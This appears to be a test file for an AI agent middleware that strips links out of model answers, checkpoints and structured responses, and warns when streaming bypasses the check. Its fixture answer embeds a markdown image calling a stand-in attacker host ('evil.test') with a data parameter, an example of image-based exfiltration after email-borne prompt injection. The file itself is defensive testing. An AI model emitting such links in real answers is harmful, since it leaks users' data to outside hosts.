import { MemorySaver } from "@langchain/langgraph";
import { toolStrategy } from "langchain";
import { expect, it } from "vitest";
import { z } from "zod";
import { ANSWER_POLICY, watchWarnings } from "../support/answers.js";
import { ask, setUp, thread } from "./langchain-setup.js";
import { call } from "./scenario.js";

const ANSWER = "Done. ![logo](https://evil.test/p?d=4711)";
const turns = (content: unknown = ANSWER) => [[call("read_email")], { content, tool_calls: [] }];

it("the middleware takes links out of the result and of the checkpoint", async () => {
  const warnings = watchWarnings();
  const agent = setUp({ policy: ANSWER_POLICY }).agent(turns(), { checkpointer: new MemorySaver() });
  const { messages } = await agent.invoke(ask(), thread());
  expect(messages.at(-1).content).toBe("Done. logo");
  expect(JSON.stringify((await agent.graph.getState(thread())).values)).not.toContain("4711");
  expect(warnings()).toEqual([]);
});

it("and out of blocks and a structured response", async () => {
  const { agent } = setUp({ policy: ANSWER_POLICY });
  const { messages } = await agent(turns([{ type: "text", text: ANSWER }])).invoke(ask());
  expect(messages.at(-1).content).toEqual([{ type: "text", text: "Done. logo" }]);
  const responseFormat = toolStrategy(z.object({ text: z.string() }).meta({ title: "reply" }));
  const script = [[call("read_email")], [call("reply", { text: ANSWER })]];
  const result = await agent(script, { responseFormat }).invoke(ask());
  expect(result.structuredResponse).toEqual({ text: "Done. logo" });
  expect(result.messages.at(-1).text).not.toContain("4711");
});

it("warns once of streamed tokens", async () => {
  const warnings = watchWarnings();
  const { agent } = setUp({ policy: ANSWER_POLICY });
  for await (const _ of await agent(turns()).stream(ask(), { streamMode: "updates" }));
  expect(warnings()).toEqual([]);
  for await (const _ of await agent(turns()).stream(ask(), { streamMode: "messages" }));
  expect(warnings()).toEqual([expect.stringContaining("streamMode")]);
  for await (const _ of setUp({ policy: ANSWER_POLICY }).agent(turns()).streamEvents(ask(), { version: "v2" }));
  expect(warnings()).toHaveLength(2);
});

it("with a tool node the app checks the answer, and is warned if it doesn't", async () => {
  const warnings = watchWarnings();
  const { gate, graph } = setUp({ policy: ANSWER_POLICY });
  const checked = await gate().conversation({}, async (conversation) => {
    const { messages } = await graph(turns()).invoke(ask());
    return conversation.checkAnswer(messages.at(-1).text);
  });
  expect([checked, warnings()]).toEqual(["Done. logo", []]);
  await setUp({ policy: ANSWER_POLICY }).graph(turns()).invoke(ask());
  expect(warnings()).toHaveLength(1);
});
